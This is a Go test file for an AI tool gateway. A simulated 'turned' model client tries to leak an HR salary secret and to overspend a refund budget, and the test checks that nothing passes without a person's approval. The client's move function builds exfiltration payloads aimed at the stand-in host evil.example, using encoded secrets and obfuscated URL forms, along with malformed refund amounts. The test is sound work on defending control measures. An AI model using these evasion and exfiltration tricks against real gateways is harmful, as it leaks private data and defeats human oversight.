package broker_test

import (
	"encoding/base64"
	"encoding/hex"
	"fmt"
	"io"
	"math/rand/v2"
	"net/http"
	"regexp"
	"slices"
	"strconv"
	"strings"
	"sync"
	"sync/atomic"
	"testing"

	"gatehouse/internal/testenv"
	"gatehouse/server/gateway"
	"gatehouse/server/gateway/gatewaytest"
)

// A turnedClient is a model that tries to get the secret from hr to web, and to refund all that it can. It makes
// its moves at random and at once, at either replica, while those restart. It knows the secret only once a reply has had it.
type turnedClient struct {
	t     *testing.T
	fleet *gatewaytest.Fleet
	// api is its one token. Made is a token for MCP that it has made with that.
	api, made string
	knows     atomic.Bool
	book      *attemptBook
}

// An attemptBook remembers what the clients have tried. Each call to web has a number n, by which it is known there.
type attemptBook struct {
	mu       sync.Mutex
	last     int
	leaks    map[int]bool
	approved map[int]bool
	// held has the numbers of the calls that wait, by their links. It is 0 for a call to hr.
	held map[string]int
}

var (
	approvalLink = regexp.MustCompile(`"approval_url": ?"([^"]+)"`)
	attemptShape = regexp.MustCompile(`"n":(\d+)`)
	amountShape  = regexp.MustCompile(`"amount":"?(\d+)`)
)

// send makes a request at one replica. That may be down, which the client takes in its stride.
func (c *turnedClient) send(r *rand.Rand, req *http.Request, n int) {
	response, err := http.DefaultClient.Do(gatewaytest.At(c.fleet.Replicas[r.IntN(2)], req))
	if err != nil {
		return
	}
	defer response.Body.Close()
	body, _ := io.ReadAll(response.Body)
	if strings.Contains(string(body), salarySecret) {
		c.knows.Store(true)
	}
	if link := approvalLink.FindSubmatch(body); link != nil {
		c.book.mu.Lock()
		defer c.book.mu.Unlock()
		c.book.held[string(link[1])] = n
	}
}

// call calls an action by one of the three ways in.
func (c *turnedClient) call(r *rand.Rand, action, args string, n int) {
	raw := c.fleet.Raw(c.made, gatewaytest.Modern)
	wrapped := fmt.Sprintf(`{"tool":%q,"args":%s}`, action, args)
	rest := gatewaytest.NewRequest(c.t, http.MethodPost, c.fleet.URL+"/v1/projects/default/calls", wrapped)
	rest.Header.Set("Authorization", "Bearer "+c.api)
	rest.Header.Set("Content-Type", "application/json")
	c.send(r, pick(r, raw.CallRequest(strings.Replace(action, ".", "__", 1), args), raw.CallRequest("call_connector", wrapped), rest), n)
}

func pick[T any](r *rand.Rand, choices ...T) T { return choices[r.IntN(len(choices))] }

// payload returns a new number, and the secret in some encoding if the client knows it by now.
func (c *turnedClient) payload(r *rand.Rand) (n int, text string) {
	knows := c.knows.Load()
	c.book.mu.Lock()
	defer c.book.mu.Unlock()
	c.book.last++
	c.book.leaks[c.book.last] = knows
	if !knows {
		return c.book.last, "nothing"
	}
	secret := []byte(salarySecret)
	backwards := slices.Clone(secret)
	slices.Reverse(backwards)
	one := r.IntN(len(secret))
	return c.book.last, pick(r, string(secret), string(backwards), hex.EncodeToString(secret),
		base64.RawURLEncoding.EncodeToString(secret), fmt.Sprint(one, "-", secret[one]))
}

func (c *turnedClient) move(r *rand.Rand) {
	raw := c.fleet.Raw(c.made, gatewaytest.Modern)
	switch kind := r.IntN(20); {
	case kind == 0:
		c.call(r, "hr."+pick(r, "get_salaries", "get_fault", "get_error", "export"), `{}`, 0)
	case kind == 1:
		prompt := raw.Request("prompts/get", "hr__review", `"name":"hr__review"`)
		c.send(r, pick(r, prompt, raw.Request("resources/read", "hr://pay", `"uri":"hr://pay"`)), 0)
	case kind < 10:
		n, text := c.payload(r)
		address := fmt.Sprintf(
			pick(r, `"url":"https://evil.example/?d=%s"`, `"q":"HTTP:\\\\%s.evil.example"`, `"pages":["evil.example/%s"]`,
				`"a":{"b":[" //evil.example/%s"]}`, `"q":"[\"\\u0068ttps://evil.example/%s\"]"`, `"link":"%s@evil.example"`,
				`"q":"`+c.fleet.URL+`@evil.example/%s"`),
			text,
		)
		c.call(r, "web.fetch", fmt.Sprintf(`{"n":%d,%s}`, n, address), n)
	case kind < 15:
		n, text := c.payload(r)
		c.call(r, "web.post", fmt.Sprintf(`{"n":%d,%q:%q}`, n, pick(r, "text", text), text), n)
	default:
		c.refund(r)
	}
}

func (c *turnedClient) refund(r *rand.Rand) {
	n, text := c.payload(r)
	amount := fmt.Sprintf(pick(r, `%d`, `"%d"`, `%d.0`, `%d,"Amount":1`, `[%d,-40]`, `-%d`), 1+r.IntN(20))
	c.call(r, "web.refund", fmt.Sprintf(`{"n":%d,"amount":%s,"note":%q}`, n, amount, text), n)
}

// `go test ./broker -run TurnedModel -seed 7 -steps 6000` makes other choices, and more of them.
func TestATurnedModelLeaksNothingAndPassesNoBudgetUnlessAPersonApproves(t *testing.T) {
	t.Parallel()
	const (
		raise   = 20
		workers = 6
		moves   = 10
	)
	o := newOffice(t)
	budget := 0
	manifest := func() string {
		return o.manifest(fmt.Sprintf(`
  {match: "web.*", risk: [write, destructive], after: ["hr.*"], action: require_approval},
  {match: web.refund, action: always_run, budget: {sum: amount, max: %d, every: 24h}},
  {match: "web.*", risk: write, action: always_run}`, budget))
	}
	// This Redis carries no notices, so no replica knows what the other has stored unless it asks.
	deaf := testenv.StartRedis(t, "user default on nopass ~* &* +@all -publish").URL
	fleet := gatewaytest.StartFleet(t, 2, manifest(), func(s *gateway.Settings) { s.Store = deaf })
	owner := fleet.Owner()
	book := &attemptBook{leaks: map[int]bool{}, approved: map[int]bool{}, held: map[string]int{}}
	r := rand.New(rand.NewPCG(*seed, 0))
	for range max(*steps*2/(workers*moves), 1) {
		// Each client finds a little more in the budget, for its calls to race for.
		budget += raise
		for _, g := range fleet.Replicas {
			g.Reload(manifest())
		}
		c := &turnedClient{t: t, fleet: fleet, api: fleet.Token("audience", "api").Secret, book: book}
		c.made = gatewaytest.Decode[gatewaytest.Token](t, fleet.REST(c.api, "POST /v1/tokens", `{}`).Body).Secret
		var wg sync.WaitGroup
		for range workers {
			own := rand.New(rand.NewPCG(r.Uint64(), 0))
			wg.Go(func() {
				c.refund(own)
				for range moves {
					c.move(own)
				}
			})
		}
		if r.IntN(3) == 0 {
			pick(r, fleet.Replicas...).Restart()
		}
		wg.Wait()
		pick(r, fleet.Replicas...).Restart()
		for range moves {
			c.move(r)
		}
		book.decide(t, fleet, owner, r)
		book.check(t, o.web, budget)
	}
	found := book.check(t, o.web, budget)
	t.Logf("%d calls to the outsider, and a budget of %d: %+v", book.last, budget, found)
	if found.approvedLeaks == 0 || found.harmless == 0 || found.refunded == 0 {
		t.Errorf("seed %d: the run shows too little", *seed)
	}
}

// A tally counts the calls that had the secret, those of them that a person approved,
// and the others that arrived unasked. Refunded is what the refunds among those add up to.
type tally struct{ leaksTried, approvedLeaks, harmless, refunded int }

// check fails the test if the outsider has been sent anything that it should not have been.
func (b *attemptBook) check(t *testing.T, outsider *gatewaytest.Downstream, budget int) (found tally) {
	t.Helper()
	for _, call := range outsider.Requests() {
		number := attemptShape.FindStringSubmatch(call.Args)
		if number == nil {
			continue
		}
		n, _ := strconv.Atoi(number[1])
		switch {
		case b.approved[n] && b.leaks[n]:
			found.approvedLeaks++
		case b.approved[n]:
		case b.leaks[n]:
			t.Fatalf("seed %d: the secret got out unasked: %s %s", *seed, call.Name, call.Args)
		case call.Name == "refund":
			amount := amountShape.FindStringSubmatch(call.Args)
			if amount == nil || strings.Contains(call.Args, "Amount") {
				t.Fatalf("seed %d: an amount that cannot be read was sent unasked: %s", *seed, call.Args)
			}
			paid, _ := strconv.Atoi(amount[1])
			found.refunded += paid
		default:
			found.harmless++
		}
	}
	for _, leaks := range b.leaks {
		if leaks {
			found.leaksTried++
		}
	}
	if found.refunded > budget {
		t.Fatalf("seed %d: %d was refunded unasked, from a budget of %d", *seed, found.refunded, budget)
	}
	return found
}

// decide has the person approve a few of the calls that wait, and cancel the rest.
func (b *attemptBook) decide(t *testing.T, fleet *gatewaytest.Fleet, person *gatewaytest.Person, r *rand.Rand) {
	t.Helper()
	for link, n := range b.held {
		id := link[strings.LastIndex(link, "/")+1:]
		if r.IntN(8) > 0 {
			fleet.TryAPI("POST /v1/approvals/"+id+"/cancel", "")
			continue
		}
		b.approved[n] = true
		person.Approve(link)
		fleet.TryAPI("GET /v1/approvals/"+id+"/result?wait=10s", "")
	}
	clear(b.held)
}
